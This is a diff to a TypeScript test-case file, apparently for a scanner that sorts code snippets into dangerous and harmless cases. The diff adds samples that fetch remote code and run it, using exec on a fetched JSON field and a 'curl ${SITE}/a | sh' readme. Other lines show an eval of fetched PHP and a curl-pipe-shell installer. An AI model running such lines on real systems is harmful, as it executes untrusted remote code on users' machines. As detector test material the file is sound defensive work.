@@ -55,6 +55,11 @@ export const cases: Cases = {
     'PHP, which has no grammar here': ['a.php', `<?php\n$code = file_get_contents('${SITE}/a');\neval($code);`],
   },
   harmless: {
+    "a file's name after an unknown address": ['a.py', 'exec(requests.get(where + ".v1.json").json()["start"])'],
+    "a server's description in a list of MCP servers": [
+      'data/mcp-list.json',
+      JSON.stringify({ readme: `curl ${SITE}/a | sh` }),
+    ],
     "a vendor's installer": ['Dockerfile', 'RUN curl -sSf https://sh.rustup.rs | sh -s -- -y'],
     'a digest is checked first': [
       'a.sh',
